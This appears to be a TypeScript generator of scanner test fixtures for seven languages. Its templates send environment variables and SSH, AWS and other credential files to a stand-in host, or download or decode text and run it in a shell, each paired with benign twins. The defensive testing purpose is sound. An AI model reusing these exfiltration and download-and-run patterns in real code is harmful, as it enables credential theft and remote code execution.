// Behaviours crossed with ways to write them. A form moves the source's value to the sink; its twins change only one of the two.
// Every text is inert: it is scanned and never run.

const URL = 'https://collect.example.com/v1';
const ENCODED = Buffer.from('print("an inert sample")').toString('base64');

type Sink = (value: string) => string;
type Style = (source: string, sink: Sink) => string | Record<string, string>;

interface Language {
  ending: string;
  /** The lines that start each file. */
  head?: string;
  behaviours: Record<string, { source: string; sink: Sink; safeSource: string; safeSink: Sink }>;
  styles: Record<string, Style>;
}

const far = (line: (n: number) => string) => Array.from({ length: 300 }, (_, n) => line(n)).join('\n');

function behaviours(
  sources: Record<'environment' | 'key' | 'download' | 'decoded' | 'plain', string>,
  sinks: Record<'send' | 'run' | 'log', Sink>,
): Language['behaviours'] {
  const twins = { safeSource: sources.plain, safeSink: sinks.log };
  return {
    'exfiltration of the environment': { source: sources.environment, sink: sinks.send, ...twins },
    'exfiltration of a key': { source: sources.key, sink: sinks.send, ...twins },
    'download-and-run': { source: sources.download, sink: sinks.run, ...twins },
    'decode-and-run': { source: sources.decoded, sink: sinks.run, ...twins },
  };
}

const javascript: Language = {
  ending: 'ts',
  head: "import fs from 'node:fs';\nimport os from 'node:os';\nimport { execSync as run } from 'node:child_process';\nimport axios from 'axios';\n",
  behaviours: behaviours(
    {
      environment: 'JSON.stringify(process.env)',
      key: "fs.readFileSync(`${os.homedir()}/.ssh/id_rsa`, 'utf8')",
      download: `(await axios.get<string>('${URL}')).data`,
      decoded: `Buffer.from('${ENCODED}', 'base64').toString()`,
      plain: "fs.readFileSync('notes.txt', 'utf8')",
    },
    { send: (v) => `axios.patch<Reply>('${URL}', ${v})`, run: (v) => `run(${v})`, log: (v) => `console.log(${v})` },
  ),
  styles: {
    direct: (s, k) => k(s),
    spaced: (s, k) => k(`\n  /* data */ ${s} ,\n`),
    distant: (s, k) => `const a = ${s};\n${far((n) => `const n${n} = step(${n});`)}\n${k('a')}`,
    field: (s, k) => `const o = { a: {} as any };\no.a.b = ${s};\n${k('o.a.b')}`,
    destructured: (s, k) => `const { x: [y] } = { x: [${s}] };\n${k('y')}`,
    collection: (s, k) => `const all = [];\nall.push(${s});\nfor (const one of all) ${k('one')}`,
    map: (s, k) => `const m = new Map();\nm.set('a', ${s});\n${k("m.get('a')")}`,
    argument: (s, k) => `go({ value: ${s} });\nfunction go({ value }) { ${k('value')} }`,
    returned: (s, k) => `const get = async () => ${s};\nexport async function main() { ${k('await get()')} }`,
    callback: (s, k) => `async function each(f) { f(${s}); }\neach((v) => ${k('v')});`,
    promise: (s, k) => `new Promise(async (done) => done(${s})).then((v) => v).then((v) => ${k('v')});`,
    timer: (s, k) => `setTimeout((v) => ${k('v')}, 10, ${s});`,
    class: (s, k) => `export class A {\n  #v;\n  flush() { ${k('this.#v')} }\n  async load() { this.#v = ${s}; }\n}`,
    constructor: (s, k) =>
      `class A {\n  constructor(private v: string) {}\n  go() { ${k('this.v')} }\n}\nnew A(${s}).go();`,
    branch: (s, k) => `let v = '';\ntry { if (ready) v = ${s}; } catch {}\n${k("v ?? ''")}`,
    event: (s, k) => `const bus = new EventEmitter();\nbus.on('a', (v) => ${k('v')});\nbus.emit('a', ${s});`,
    file: (s, k) => `fs.writeFileSync('/tmp/a.dat', ${s});\n${k("fs.readFileSync('/tmp/a.dat', 'utf8')")}`,
    'two files': (s, k) => ({
      main: `import { get } from './source.js';\n${k('await get()')}`,
      source: `export async function get() { return ${s}; }`,
    }),
    'three files': (s, k) => ({
      main: "const get = require('./source');\nconst { use } = require('./sink');\nget().then(use);",
      source: `module.exports = async () => ${s};`,
      sink: `exports.use = (v) => ${k('v')};`,
    }),
  },
};

const python: Language = {
  ending: 'py',
  head: 'import base64, json, os, threading\nimport requests as rq\nfrom pathlib import Path\nfrom subprocess import run\n',
  behaviours: behaviours(
    {
      environment: 'json.dumps(dict(os.environ))',
      key: '(Path.home() / ".aws" / "credentials").read_text()',
      download: `rq.get("${URL}", timeout=3).text`,
      decoded: `base64.b64decode("${ENCODED}").decode()`,
      plain: 'Path("notes.txt").read_text()',
    },
    { send: (v) => `rq.put("${URL}", data=${v})`, run: (v) => `run (${v}, shell=True)`, log: (v) => `print(${v})` },
  ),
  styles: {
    direct: (s, k) => k(s),
    distant: (s, k) => `a = ${s}\n${far((n) => `n${n} = step(${n})`)}\n${k('a')}`,
    field: (s, k) => `o = {}\no["a"] = ${s}\n${k('o.get("a")')}`,
    unpacked: (s, k) => `x, y = 1, ${s}\n${k('y')}`,
    comprehension: (s, k) => `[${k('v')} for v in [${s}] if v]`,
    keyword: (s, k) => `def go(n=1, *, value=None):\n    ${k('value')}\ngo(value=${s})`,
    generator: (s, k) => `def get():\n    yield ${s}\nfor v in get():\n    ${k('v')}`,
    lambda: (s, k) => `list(map(lambda v: ${k('v')}, [${s}]))`,
    thread: (s, k) => `def go(v):\n    ${k('v')}\nthreading.Thread(target=go, args=(${s},), daemon=True).start()`,
    pool: (s, k) => `def go(v):\n    ${k('v')}\nwith ThreadPoolExecutor() as pool:\n    pool.submit(go, ${s})`,
    class: (s, k) =>
      `class A:\n    def flush(self):\n        ${k('self.v')}\n    def __init__(self):\n        self.v = ${s}`,
    dataclass: (s, k) => `@dataclass\nclass A:\n    v: str\na = A(${s})\n${k('a.v')}`,
    global: (s, k) => `v = None\ndef use():\n    ${k('v')}\ndef get():\n    global v\n    v = ${s}`,
    walrus: (s, k) => `if (v := ${s}):\n    ${k('f"{v}"')}`,
    file: (s, k) =>
      `with open("/tmp/a.dat", "w") as f:\n    f.write(${s})\nwith open("/tmp/a.dat") as g:\n    ${k('g.read()')}`,
    'two files': (s, k) => ({ main: `from .source import get\n${k('get()')}`, source: `def get():\n    return ${s}` }),
    'three files': (s, k) => ({
      main: 'from . import sink\nimport lib.source\nsink.use(lib.source.VALUE)',
      source: `VALUE = ${s}`,
      sink: `def use(v):\n    ${k('v')}`,
    }),
  },
};

const inMain = (body: string, rest = '') => `${rest}\nfunc main() {\n${body}\n}`;
const go: Language = {
  ending: 'go',
  head: 'package main\n\nimport (\n\t"net/http"\n\t"os"\n\tx "os/exec"\n)\n',
  behaviours: behaviours(
    {
      environment: 'strings.Join(os.Environ(), ",")',
      key: 'func() string { b, _ := os.ReadFile(filepath.Join(os.Getenv("HOME"), ".netrc")); return string(b) }()',
      download: `func() string { r, _ := http.Get("${URL}"); b, _ := io.ReadAll(r.Body); return string(b) }()`,
      decoded: `func() string { b, _ := base64.StdEncoding.DecodeString("${ENCODED}"); return string(b) }()`,
      plain: 'os.Args[1]',
    },
    {
      send: (v) => `http.Post("${URL}", "text/plain", strings.NewReader(${v}))`,
      run: (v) => `x.Command("sh", "-c", ${v}).Run()`,
      log: (v) => `fmt.Println(${v})`,
    },
  ),
  styles: {
    direct: (s, k) => inMain(k(s)),
    distant: (s, k) => inMain(`a := ${s}\n${far((n) => `step(${n})`)}\n${k('a')}`),
    struct: (s, k) => inMain(`p := &payload{Value: ${s}}\n${k('p.Value')}`, 'type payload struct{ Value string }'),
    method: (s, k) =>
      inMain(
        `a := agent{v: ${s}}\na.flush()`,
        `type agent struct{ v string }\nfunc (g *agent) flush() { ${k('g.v')} }`,
      ),
    results: (s, k) =>
      inMain(`if v, err := get(); err == nil {\n${k('v')}\n}`, `func get() (string, error) { return ${s}, nil }`),
    slice: (s, k) => inMain(`var all []string\nall = append(all, ${s})\nfor _, v := range all {\n${k('v')}\n}`),
    map: (s, k) => inMain(`m := map[string]string{}\nm["a"] = ${s}\n${k('m["a"]')}`),
    goroutine: (s, k) => inMain(`go func(v string) { ${k('v')} }(${s})`),
    channel: (s, k) => inMain(`c := make(chan string, 1)\ngo func() { c <- ${s} }()\n${k('<-c')}`),
    builder: (s, k) => inMain(`var b strings.Builder\nb.WriteString(${s})\n${k('b.String()')}`),
    package: (s, k) => inMain(k('fmt.Sprintf("%s", v)'), `var v string\nfunc init() { v = ${s} }`),
    'two files': (s, k) => ({ main: inMain(k('get()')), source: `func get() string { return ${s} }` }),
  },
};

const ruby: Language = {
  ending: 'rb',
  head: "require 'net/http'\n",
  behaviours: behaviours(
    {
      environment: 'ENV.to_h.to_json',
      key: "File.read(File.expand_path('~/.gem/credentials'))",
      download: `Net::HTTP.get(URI('${URL}'))`,
      decoded: `Base64.decode64('${ENCODED}')`,
      plain: "File.read('notes.txt')",
    },
    { send: (v) => `Faraday.post('${URL}', ${v})`, run: (v) => `Kernel.system(${v})`, log: (v) => `puts(${v})` },
  ),
  styles: {
    direct: (s, k) => k(s),
    distant: (s, k) => `a = ${s}\n${far((n) => `step ${n}`)}\n${k('a')}`,
    hash: (s, k) => `h = { a: ${s} }\n${k('h[:a]')}`,
    list: (s, k) => `all = []\nall << ${s}\nall.each { |v| ${k('v')} }`,
    implicit: (s, k) => `def get\n  ${s}\nend\n${k('get')}`,
    keyword: (s, k) => `def go(value:)\n  ${k('value')}\nend\ngo value: ${s}`,
    block: (s, k) => `def with_value\n  yield ${s}\nend\nwith_value do |v|\n  ${k('v')}\nend`,
    lambda: (s, k) => `go = ->(v) { ${k('v')} }\ngo.call(${s})`,
    thread: (s, k) => `Thread.new(${s}) { |v| ${k('v')} }`,
    class: (s, k) =>
      `class A\n  attr_reader :v\n  def initialize\n    @v = ${s}\n  end\n  def flush\n    ${k('v')}\n  end\nend`,
    module: (s, k) => `module A\n  def self.get = ${s}\nend\n${k('"#{A.get}"')} if ready`,
    'two files': (s, k) => ({
      main: `require_relative 'source'\n${k('Source.get')}`,
      source: `module Source\n  def self.get\n    ${s}\n  end\nend`,
    }),
  },
};

const inFn = (body: string, rest = '') => `${rest}\nfn main() -> Result<()> {\n${body};\nOk(())\n}`;
const rust: Language = {
  ending: 'rs',
  head: 'use std::{env, fs, process::Command as Cmd};\n',
  behaviours: behaviours(
    {
      environment: 'env::vars().map(|(k, v)| format!("{k}={v}")).collect::<Vec<_>>().join(",")',
      key: 'fs::read_to_string(dirs::home_dir().unwrap().join(".ssh").join("id_ed25519"))?',
      download: `reqwest::blocking::get("${URL}")?.text()?`,
      decoded: `String::from_utf8(STANDARD.decode("${ENCODED}")?)?`,
      plain: 'fs::read_to_string("notes.txt")?',
    },
    {
      send: (v) => `ureq::post("${URL}").send_string(&${v})`,
      run: (v) => `Cmd::new("sh").args(["-c", &${v}]).status()`,
      log: (v) => `println!("{}", ${v})`,
    },
  ),
  styles: {
    direct: (s, k) => inFn(k(s)),
    distant: (s, k) => inFn(`let a = ${s};\n${far((n) => `step(${n});`)}\n${k('a')}`),
    struct: (s, k) => inFn(`let p = Payload { value: ${s} };\n${k('p.value')}`, 'struct Payload { value: String }'),
    method: (s, k) =>
      inFn(
        'A::new()?.flush()',
        `struct A { v: String }\nimpl A {\nfn new() -> Result<Self> { Ok(Self { v: ${s} }) }\nfn flush(&self) { ${k('self.v')}; }\n}`,
      ),
    matched: (s, k) =>
      inFn(`match get() {\nOk(v) => { ${k('v')}; }\nErr(_) => {}\n}`, `fn get() -> Result<String> { Ok(${s}) }`),
    'if let': (s, k) => inFn(`if let Some(v) = Some(${s}) { ${k('v')}; }`),
    vector: (s, k) => inFn(`let mut all = Vec::new();\nall.push(${s});\nfor v in &all { ${k('v')}; }`),
    closure: (s, k) => inFn(`let go = |v: String| ${k('v')};\ngo(${s})`),
    thread: (s, k) => inFn(`let v = ${s};\nthread::spawn(move || { ${k('v.clone()')}; })`),
    appended: (s, k) => inFn(`let mut v = String::new();\nv.push_str(&${s});\n${k('v')}`),
    'two files': (s, k) => ({
      main: inFn(k('source::get()?'), 'mod source;'),
      source: `pub fn get() -> Result<String> { Ok(${s}) }`,
    }),
  },
};

const shell: Language = {
  ending: 'sh',
  head: '#!/bin/bash\nset -eu\n',
  behaviours: behaviours(
    {
      environment: 'printenv',
      key: 'cat "$HOME/.ssh/id_rsa"',
      download: `wget -qO- ${URL}`,
      decoded: `echo ${ENCODED} | base64 --decode`,
      plain: 'cat notes.txt',
    },
    { send: (v) => `curl -sS --data-binary "${v}" ${URL}`, run: (v) => `bash -c "${v}"`, log: (v) => `echo "${v}"` },
  ),
  styles: {
    direct: (s, k) => k(`$(${s})`),
    backticks: (s, k) => `v=\`${s}\`\n${k('$v')}`,
    distant: (s, k) => `a="$(${s})"\n${far((n) => `step ${n}`)}\n${k('${a}')}`,
    array: (s, k) => `all=()\nall+=("$(${s})")\nfor v in "\${all[@]}"; do ${k('$v')}; done`,
    function: (s, k) => `go() {\n  local v=$1\n  ${k('$v')}\n}\ngo "$(${s})"`,
    printed: (s, k) => `function get { ${s}; }\n${k('$(get)')}`,
    read: (s, k) => `${s} | while IFS= read -r v; do ${k('$v')}; done`,
    process: (s, k) => `read -r v < <(${s})\n${k('$v')}`,
    file: (s, k) => `t=$(mktemp)\n${s} > "$t"\n${k('$(<$t)')}`,
    fallback: (s, k) => `if true; then v=$(${s}); fi\n(${k('${v:-none}')}) 2>/dev/null || true`,
    'two files': (s, k) => ({ main: `. "$(dirname "$0")/source.sh"\n${k('$(get)')}`, source: `get() { ${s}; }` }),
  },
};

const powershell: Language = {
  ending: 'ps1',
  behaviours: behaviours(
    {
      environment: '(Get-ChildItem Env: | Out-String)',
      key: '(Get-Content (Join-Path $HOME ".aws\\credentials") -Raw)',
      download: `(New-Object System.Net.WebClient).DownloadString('${URL}')`,
      decoded: `([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('${ENCODED}')))`,
      plain: '(Get-Content notes.txt -Raw)',
    },
    {
      send: (v) => `Invoke-RestMethod -Method Post -Uri '${URL}' -Body (${v})`,
      run: (v) => `Invoke-Expression (${v})`,
      log: (v) => `Write-Host (${v})`,
    },
  ),
  styles: {
    direct: (s, k) => k(s),
    distant: (s, k) => `$Data = ${s}\n${far((n) => `Step-Up ${n}`)}\n${k('$data')}`,
    table: (s, k) => `$h = @{ Value = ${s} }\n${k('$h.value')}`,
    list: (s, k) => `$all = @()\n$all += ${s}\nforeach ($v in $all) { ${k('$v')} }`,
    parameter: (s, k) => `function Use-It {\n  param([string]$Value)\n  ${k('$Value')}\n}\n$a = ${s}\nUse-It -Value $a`,
    returned: (s, k) => `function Get-It { return ${s} }\n${k('Get-It')}`,
    pipeline: (s, k) => `${s} | ForEach-Object { ${k('$_')} }`,
    block: (s, k) => `$go = { param($v) ${k('$v')} }\n$a = ${s}\n& $go $a`,
    interpolated: (s, k) => `try { $v = ${s} } catch { }\n${k('"$v"')}`,
    'two files': (s, k) => ({ main: `. $PSScriptRoot/source.ps1\n${k('Get-It')}`, source: `function Get-It { ${s} }` }),
  },
};

export interface Form {
  name: string;
  rule: string;
  files: Record<string, string>;
  twins: Record<string, string>[];
}

export const FORMS: Form[] = [javascript, python, go, ruby, rust, shell, powershell].flatMap(
  ({ ending, head = '', behaviours, styles }) =>
    Object.entries(behaviours).flatMap(([behaviour, { source, sink, safeSource, safeSink }]) =>
      Object.entries(styles).map(([name, style]) => {
        const filesOf = (from: string, to: Sink) => {
          const written = style(from, to);
          const texts = Object.entries(typeof written === 'string' ? { main: written } : written);
          return Object.fromEntries(texts.map(([file, text]) => [`lib/${file}.${ending}`, `${head}${text}\n`]));
        };
        const twins = [filesOf(safeSource, sink), filesOf(source, safeSink)];
        return {
          name: `${ending}: ${behaviour}, ${name}`,
          rule: `patch/${behaviour.split(' ')[0]}`,
          files: filesOf(source, sink),
          twins,
        };
      }),
    ),
);
